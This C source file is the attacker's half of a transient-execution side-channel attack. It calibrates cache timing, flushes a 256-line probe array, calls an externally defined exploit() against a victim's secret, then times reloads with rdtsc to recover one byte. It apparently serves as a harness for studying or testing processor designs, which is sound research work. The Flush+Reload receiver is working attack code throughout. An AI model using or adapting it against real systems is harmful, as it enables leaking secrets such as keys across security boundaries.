// The attacker's half of every transient attack: flush the probe lines, run the exploit, and time a
// reload of each. One run recovers one byte, since a stale trace or a store bypass works only once.
// Nothing here reads `secret` or `key`.
#include <stdint.h>
#include <x86intrin.h>

enum { kValues = 256, kLine = 64, kPage = 4096 };

// The victim's. The padding lets it read any byte as part of a word.
_Alignas(kLine) uint8_t secret[16 + 4];
_Alignas(kLine) uint8_t key[16 + 4];

// The attacker's request.
_Alignas(kLine) uint64_t position;

// Shared with the victim. The extra line is for accesses that must not count, and training
// transmits to `decoy`.
_Alignas(kPage) uint8_t probe[kValues + 1][kLine];
_Alignas(kPage) uint8_t decoy[kValues + 1][kLine];

_Alignas(kLine) struct {
  uint32_t hit, miss;   // Latencies of a line that is known to be cached, and to be flushed.
  uint32_t value;       // The byte, or kValues if no line gave it away.
  uint32_t sequential;  // What the exploit returned.
  uint32_t latencies[kValues];
} findings;

// Makes the victim touch probe[secret[position]] on a wrong path. Returns the line that the victim
// touches on the right path, or kValues.
uint32_t exploit(uint64_t position);

static void settle(void) {
  _mm_mfence();
  _mm_lfence();
}

static inline uint32_t time_load(const volatile uint8_t* line) {
  _mm_lfence();
  const uint32_t start = __rdtsc();
  _mm_lfence();
  (void)*line;
  _mm_lfence();
  return (uint32_t)__rdtsc() - start;
}

static void calibrate(void) {
  _mm_clflush(probe[kValues]);
  settle();
  findings.miss = time_load(probe[kValues]);
  findings.hit = time_load(probe[kValues]);
}

static void flush(void) {
#pragma GCC unroll 16
  for (int value = 0; value < kValues; ++value) _mm_clflush(probe[value]);
  settle();
}

static void reload(void) {
  settle();
  for (uint32_t i = 0; i < kValues; ++i) {
    const uint8_t value = i * 167;  // Out of order, in case the design has a prefetcher.
    findings.latencies[value] = time_load(probe[value]);
  }
}

// The lowest cached line wins, because a mispredicted loop may run on into the next one. A
// branch on a latency would make trace analysis profile the program many times.
static uint32_t decode(uint32_t sequential) {
  const uint32_t threshold = (findings.hit + findings.miss) / 2;
  uint32_t best = kValues;
  for (uint32_t value = kValues; value--;) {
    const uint32_t cached = -((findings.latencies[value] < threshold) & (value != sequential));
    best ^= (best ^ value) & cached;
  }
  return best;
}

__attribute__((noipa)) void attack(void) {
  calibrate();
  flush();
  findings.sequential = exploit(position % 16);
  reload();
  findings.value = decode(findings.sequential);
}

int main(void) {
  attack();
  return 0;
}
